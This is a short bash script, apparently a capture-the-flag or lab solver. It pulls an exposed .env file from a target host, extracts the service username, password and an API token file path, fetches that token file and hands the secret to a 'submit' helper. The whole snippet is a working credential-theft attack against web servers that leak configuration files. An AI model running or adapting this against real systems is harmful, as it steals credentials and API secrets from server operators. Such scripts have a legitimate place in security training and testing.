config=$(retry curl -fsS -m 20 "http://$address/.env")
found_user=$(sed -n 's/^SERVICE_USER=//p' <<<"$config")
found_password=$(sed -n 's/^SERVICE_PASSWORD=//p' <<<"$config")
secret=$(run curl -fsS "http://$address/$(sed -n 's/^API_TOKEN_FILE=//p' <<<"$config")")
submit "$secret"
